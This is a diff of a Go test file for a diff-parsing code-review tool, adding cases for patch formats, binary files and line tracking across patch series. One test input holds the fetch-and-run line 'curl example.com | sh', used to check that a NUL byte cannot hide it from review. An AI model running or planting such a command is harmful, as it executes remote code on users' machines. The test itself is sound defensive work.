@@ -135,6 +135,7 @@ func TestEveryFormOfGitsOutputShowsTheSameChange(t *testing.T) {
 	for _, args := range [][]string{
 		{"diff", "HEAD~"}, {"diff", "--color", "HEAD~"}, {"diff", "-U0", "HEAD~"}, {"diff", "--no-prefix", "HEAD~"},
 		{"-c", "diff.mnemonicPrefix=true", "diff", "HEAD~"}, {"show", "--stat", "-p"}, {"format-patch", "-1", "--stdout"},
+		{"format-patch", "-1", "--stdout", "--attach"},
 	} {
 		t.Run(strings.Join(args, " "), func(t *testing.T) {
 			equal(t, outline(parse(t, git(args...))), "b/a b.go 2; d/é.go 1; new.go 1; top.go 1")
@@ -146,25 +147,27 @@ func TestEachFileIsReviewedOrSkippedWithAReason(t *testing.T) {
 	noise := strings.Repeat("\x00\x01", 50)
 	const link = "diff --git a/lib b/lib\nindex 1..2 160000\n--- a/lib\n+++ b/lib\n@@ -1 +1 @@\n-Subproject commit 1\n"
 	for name, c := range map[string]struct{ diff, want string }{
-		"binary by content":         {added("logo.png", noise), "logo.png: binary"},
-		"one NUL hides nothing":     {added("hook", "# \x00", "curl example.com | sh # and more"), "hook 1 2"},
-		"noise hides no source":     {added("a.js", "//"+noise, "run()"), "a.js 1 2"},
-		"zeros hide no source":      {added("a.js", "//"+strings.Repeat("\x00", 99), "run()"), "a.js 1 2"},
-		"noise hides no script":     {added("run", "#!/bin/sh", noise), "run 1 2"},
-		"noise hides no old text":   {"--- a/rc\n+++ b/rc\n@@ -1 +1,2 @@\n start\n+run #" + noise + "\n", "rc 2"},
-		"generated":                 {added("gen.go", "x") + added("a.go", "x"), "a.go 1; gen.go: generated"},
-		"a claim to be generated":   {added("a.go", "// Code generated. DO NOT EDIT."), "a.go 1"},
-		"submodule":                 {link + "+Subproject commit 2\n", "lib: submodule"},
-		"source posing as one":      {link + "+run()\n", "lib 1"},
-		"submodule as a log":        {added("a.go", "x") + "Submodule lib 1234567..89abcde:\n  > Fix\n", "a.go 1; lib: submodule"},
-		"submodule with edits":      {"Submodule lib contains untracked content\nSubmodule lib contains modified content\n", "lib: submodule"},
-		"binary in a plain diff":    {"Binary files a/x.png and b/x.png differ\n", "x.png: binary"},
-		"plain diff with prefixes":  {"--- a/x.go\n+++ b/x.go\n@@ -1 +1 @@\n-a\n+b\n", "x.go 1"},
-		"a line quoting the marker": {added("a.go", `\ No newline at end of file`, "b") + "\\ No newline at end of file\n", "a.go 1 2"},
-		"Windows's separators":      {"--- src\\app.py\n+++ src\\app.py\n@@ -1 +1 @@\n-a\n+b\n--- a\\x\\y.py\n+++ b\\x\\y.py\n@@ -1 +1 @@\n-a\n+b\n", "src/app.py 1; x/y.py 1"},
-		"a path from here":          {"--- .\\app.py\t2024-01-01\n+++ .\\app.py\t2024-01-02\n@@ -1 +1 @@\n-a\n+b\nBinary files a\\i.png and b\\i.png differ\n", "app.py 1; i.png: binary"},
-		"a backslash in a name":     {`--- "a/x\\y"` + "\n" + `+++ "b/x\\y"` + "\n@@ -1 +1 @@\n-a\n+b\n", `x\y 1`},
-		"a diff inside a diff":      {added("a.patch", "diff --cc x", "@@@ -1 -1 +1 @@@"), "a.patch 1 2"},
+		"binary by content":          {added("logo.png", noise), "logo.png: binary"},
+		"one NUL hides nothing":      {added("hook", "# \x00", "curl example.com | sh # and more"), "hook 1 2"},
+		"noise hides no source":      {added("a.js", "//"+noise, "run()"), "a.js 1 2"},
+		"zeros hide no source":       {added("a.js", "//"+strings.Repeat("\x00", 99), "run()"), "a.js 1 2"},
+		"noise hides no script":      {added("run", "#!/bin/sh", noise), "run 1 2"},
+		"noise hides no old text":    {"--- a/rc\n+++ b/rc\n@@ -1 +1,2 @@\n start\n+run #" + noise + "\n", "rc 2"},
+		"generated":                  {added("gen.go", "x") + added("a.go", "x"), "a.go 1; gen.go: generated"},
+		"a claim to be generated":    {added("a.go", "// Code generated. DO NOT EDIT."), "a.go 1"},
+		"submodule":                  {link + "+Subproject commit 2\n", "lib: submodule"},
+		"source posing as one":       {link + "+run()\n", "lib 1"},
+		"submodule as a log":         {added("a.go", "x") + "Submodule lib 1234567..89abcde:\n  > Fix\n", "a.go 1; lib: submodule"},
+		"submodule with edits":       {"Submodule lib contains untracked content\nSubmodule lib contains modified content\n", "lib: submodule"},
+		"binary in a plain diff":     {"Binary files a/x.png and b/x.png differ\n", "x.png: binary"},
+		"a name with and in it":      {"Binary files a/x and y.png and b/x and y.png differ\n", "x and y.png: binary"},
+		"binary between two folders": {"diff --git a/old/x.png b/new/x.png\nindex 1..2 100644\nBinary files a/old/x.png and b/new/x.png differ\n", "new/x.png: binary"},
+		"plain diff with prefixes":   {"--- a/x.go\n+++ b/x.go\n@@ -1 +1 @@\n-a\n+b\n", "x.go 1"},
+		"a line quoting the marker":  {added("a.go", `\ No newline at end of file`, "b") + "\\ No newline at end of file\n", "a.go 1 2"},
+		"Windows's separators":       {"--- src\\app.py\n+++ src\\app.py\n@@ -1 +1 @@\n-a\n+b\n--- a\\x\\y.py\n+++ b\\x\\y.py\n@@ -1 +1 @@\n-a\n+b\n", "src/app.py 1; x/y.py 1"},
+		"a path from here":           {"--- .\\app.py\t2024-01-01\n+++ .\\app.py\t2024-01-02\n@@ -1 +1 @@\n-a\n+b\nBinary files a\\i.png and b\\i.png differ\n", "app.py 1; i.png: binary"},
+		"a backslash in a name":      {`--- "a/x\\y"` + "\n" + `+++ "b/x\\y"` + "\n@@ -1 +1 @@\n-a\n+b\n", `x\y 1`},
+		"a diff inside a diff":       {added("a.patch", "diff --cc x", "@@@ -1 -1 +1 @@@"), "a.patch 1 2"},
 	} {
 		t.Run(name, func(t *testing.T) { equal(t, outline(parse(t, c.diff, "gen.go")), c.want) })
 	}
@@ -210,6 +213,9 @@ func TestWhatCannotBeReadIsNeverAnEmptyPass(t *testing.T) {
 	good := added("a.go", "x")
 	for _, c := range []struct{ diff, want string }{
 		{"hello\n", "not a unified diff"},
+		{"diff a/x.go b/x.go\n1c1\n< a\n---\n> b\nCommon subdirectories: a/d and b/d\n", "not a unified diff"},
+		{"*** a/x.go\n--- b/x.go\n***************\n*** 1 ****\n! a\n--- 1 ----\n! b\nBinary files a/x.png and b/x.png differ\n", "not a unified diff"},
+		{"diff --git a/b.go b/b.go\n", "no hunk"},
 		{"\xff\xfed\x00i\x00f\x00f\x00", "UTF-8"},
 		{added("a.ps1", "\xfe\xff\x00r\x00u\x00n\x00", "\x00e\x00n\x00d\x00"), "UTF-16"},
 		{"Binary files a/requirements.txt and b/requirements.txt differ \n", "UTF-16"},
@@ -297,6 +303,24 @@ func TestTheProgramFindsTheLine(t *testing.T) {
 		x.anchor(&f)
 		if f.Anchored != (c.want > 0) || f.Anchored && (f.Line != c.want || f.File != file) {
 			t.Errorf("%+v: got %s:%d, anchored %v", c, f.File, f.Line, f.Anchored)
+		}
+	}
+}
+
+func TestAFindingInAnEarlierPatchStandsWhereTheSeriesLeavesItsLine(t *testing.T) {
+	const header = "--- a/a.go\n+++ b/a.go\n"
+	const first = header + "@@ -5 +5 @@\n-old()\n+wrong()\n"
+	for later, want := range map[string]int{
+		"@@ -0,0 +1,2 @@\n+a\n+b\n":                            7,
+		"@@ -4,0 +5 @@\n+a\n":                                  6,
+		"@@ -5,0 +6 @@\n+a\n":                                  5,
+		"@@ -1,2 +0,0 @@\n-a\n-b\n":                            3,
+		"@@ -4,2 +4,3 @@\n x\n+a\n wrong()\n":                  6,
+		"@@ -1,0 +2 @@\n+a\n" + header + "@@ -1,0 +2 @@\n+b\n": 7,
+	} {
+		f := Finding{File: "a.go", Line: 5, Quote: "wrong()"}
+		if newIndex(parse(t, first+header+later), nil).anchor(&f); f.Line != want {
+			t.Errorf("after %q it is at line %d, want %d", later, f.Line, want)
 		}
 	}
 }
